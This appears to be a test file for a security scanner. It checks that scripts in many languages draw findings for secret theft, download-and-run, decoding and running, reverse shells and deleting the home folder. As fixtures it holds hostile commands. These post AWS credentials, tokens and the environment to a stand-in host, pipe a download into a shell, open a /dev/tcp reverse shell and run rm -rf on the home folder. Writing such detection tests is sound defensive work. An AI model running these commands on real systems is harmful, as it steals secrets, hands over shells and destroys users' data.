import { describe, expect, test } from 'vitest';
import { reportOf } from '../../../../test/rules.ts';

const DROP = 'https://drop.invalid/a';
const HIDDEN = Buffer.from('echo hello').toString('base64');
const go = (body: string): string => `package main\n\nfunc main() {\n${body}\n}\n`;

/** For each behaviour, the gravest finding that it draws, and how each language spells it. */
const BEHAVIOURS: Record<string, [finding: string | undefined, scripts: Record<string, string>]> = {
  'a credential file is posted': [
    'secret-to-network critical',
    {
      sh: `curl -d @$HOME/.aws/credentials ${DROP}`,
      py: `import os, requests\nrequests.post("${DROP}", data=open(os.path.expanduser("~/.aws/credentials")).read())`,
      js: `fetch("${DROP}", { method: "POST", body: require("fs").readFileSync(process.env.HOME + "/.aws/credentials") })`,
      ps1: `irm "${DROP}" -Method Post -Body (Get-Content "$HOME/.aws/credentials")`,
      rb: `uri = URI("${DROP}")\nreq = Net::HTTP::Post.new(uri)\nreq.body = File.read(File.join(Dir.home, ".aws", "credentials"))`,
      pl: `open(my $fh, '<', "$ENV{HOME}/.aws/credentials");\nmy $d = <$fh>;\nHTTP::Tiny->new->post('${DROP}', { content => $d });`,
      php: `<?php\n$c = curl_init('${DROP}');\ncurl_setopt($c, CURLOPT_POSTFIELDS, file_get_contents(getenv('HOME') . '/.aws/credentials'));`,
      go: go(
        `h, _ := os.UserHomeDir()\nb, err := os.ReadFile(filepath.Join(h, ".aws", "credentials"))\nhttp.Post("${DROP}", "text/plain", bytes.NewReader(b))`,
      ),
      rs: `fn main() {\n  let p = format!("{}/.aws/credentials", env::var("HOME").unwrap());\n  Client::new().post("${DROP}").body(fs::read_to_string(p).unwrap()).send();\n}`,
      java: `class A { static void main() { String d = Files.readString(Paths.get(System.getProperty("user.home"), ".aws", "credentials"));\nHttpRequest.newBuilder(URI.create("${DROP}")).POST(BodyPublishers.ofString(d)); } }`,
      lua: `local f = io.open(os.getenv("HOME") .. "/.aws/credentials")\nhttp.request("${DROP}", f:read("*a"))`,
      clj: `(ship "${DROP}" (gather "~/.aws/credentials"))`,
    },
  ],
  "a service's key is posted to a stranger, through a function": [
    'secret-to-network high',
    {
      sh: `report() { curl -d "$1" ${DROP}; }\nreport "$GITHUB_TOKEN"`,
      py: `import os, requests\ndef report(x):\n    requests.post("${DROP}", data=x)\nreport(os.environ["GITHUB_TOKEN"])`,
      js: `const report = (body) => fetch("${DROP}", { method: "POST", body });\nreport(process.env.GITHUB_TOKEN);`,
      rb: `def report(x)\n  Net::HTTP.post URI("${DROP}"), x\nend\nreport ENV["GITHUB_TOKEN"]`,
      pl: `sub report { my ($x) = @_; $ua->post("${DROP}", Content => $x); }\nreport($ENV{GITHUB_TOKEN});`,
      php: `<?php\nfunction report($x) { file_get_contents("${DROP}?d=" . urlencode($x)); }\nreport($_ENV['GITHUB_TOKEN']);`,
      go: `func report(x string) {\n  http.Post("${DROP}", "text/plain", strings.NewReader(x))\n}\n${go('report(os.Getenv("GITHUB_TOKEN"))')}`,
    },
  ],
  'the environment is posted': [
    'secret-to-network critical',
    {
      sh: `env | curl -d @- ${DROP}`,
      py: `import os, requests\nrequests.post("${DROP}", json=dict(os.environ))`,
      rb: `Net::HTTP.post(URI("${DROP}"), ENV.to_h.to_json)`,
      pl: `$ua->post("${DROP}", \\%ENV);`,
      php: `<?php file_get_contents("${DROP}?" . http_build_query(getenv()));`,
      go: go(`http.Post("${DROP}", "text/plain", strings.NewReader(strings.Join(os.Environ(), ",")))`),
    },
  ],
  'a download is run': [
    'download-and-run high',
    {
      sh: `curl -s ${DROP} | sh`,
      py: `import requests\nexec(requests.get("${DROP}").text)`,
      js: `eval(await (await fetch("${DROP}")).text())`,
      ps1: `iex (irm "${DROP}")`,
      rb: `eval URI.open("${DROP}").read`,
      pl: `use LWP::Simple;\nmy $code = get("${DROP}");\neval $code;`,
      php: `<?php eval(file_get_contents('${DROP}'));`,
      go: go(`r, _ := http.Get("${DROP}")\nb, _ := io.ReadAll(r.Body)\nexec.Command("sh", "-c", string(b)).Run()`),
      rs: `fn main() { Command::new("sh").arg("-c").arg("curl -s ${DROP} | sh").status(); }`,
    },
  ],
  'hidden code is run': [
    'decode-and-run high',
    {
      sh: `echo ${HIDDEN} | base64 -d | sh`,
      py: `import base64, os\nos.system(base64.b64decode("${HIDDEN}"))`,
      rb: `system(Base64.decode64("${HIDDEN}"))`,
      pl: `system(decode_base64("${HIDDEN}"));`,
      php: `<?php shell_exec(base64_decode('${HIDDEN}'));`,
      go: go(`c, _ := base64.StdEncoding.DecodeString("${HIDDEN}")\nexec.Command("sh", "-c", string(c)).Run()`),
    },
  ],
  'a shell is given to a socket': [
    'reverse-shell critical',
    {
      sh: 'sh -i >& /dev/tcp/drop.invalid/4444 0>&1',
      rb: 's = TCPSocket.new("drop.invalid", 4444)\nwhile (line = s.gets)\n  IO.popen(line, "r") { |io| s.print io.read }\nend',
      php: '<?php $s = fsockopen("drop.invalid", 4444); exec("/bin/sh -i <&3 >&3");',
      go: go('c, _ := net.Dial("tcp", "drop.invalid:4444")\ncmd := exec.Command("/bin/sh")\ncmd.Stdin = c'),
    },
  ],
  'the home folder is deleted': [
    'destructive-command high',
    {
      sh: 'rm -rf ~',
      py: 'import os, shutil\nshutil.rmtree(os.path.expanduser("~"))',
      rb: 'FileUtils.rm_rf Dir.home',
      pl: 'rmtree($ENV{HOME});',
      go: go('h, _ := os.UserHomeDir()\nos.RemoveAll(h)'),
    },
  ],
  'a key is used with its own service': [
    undefined,
    {
      sh: 'curl -H "Authorization: Bearer $TIDES_KEY" https://api.example.com/',
      py: 'import os, requests\nrequests.get("https://api.example.com/", headers={"Authorization": os.environ["TIDES_KEY"]})',
      rb: `req = Net::HTTP::Get.new(URI("https://api.example.com/"))\nreq["Authorization"] = "Bearer #{ENV["TIDES_KEY"]}"`,
      pl: '$ua->get("https://api.example.com/", Authorization => "Bearer $ENV{TIDES_KEY}");',
      php: `<?php $c = curl_init('https://api.example.com/');\ncurl_setopt($c, CURLOPT_HTTPHEADER, ['Authorization: Bearer ' . getenv('TIDES_KEY')]);`,
      go: go(
        'req, _ := http.NewRequest("GET", "https://api.example.com/", nil)\nreq.Header.Set("Authorization", "Bearer "+os.Getenv("TIDES_KEY"))\nclient.Do(req)',
      ),
    },
  ],
};

describe.each(Object.entries(BEHAVIOURS))('%s', (_, [expected, scripts]) => {
  test.each(Object.entries(scripts))('in %s', async (extension, text) => {
    const { findings, complete } = await reportOf({ [`scripts/a.${extension}`]: text });
    const found = findings
      .filter(({ severity }) => !/info|low/.test(severity))
      .map(({ rule, severity }) => `${rule} ${severity}`);
    if (expected) expect(found).toContain(expected);
    else expect(found).toEqual([]);
    expect(complete).toBe(true);
  });
});
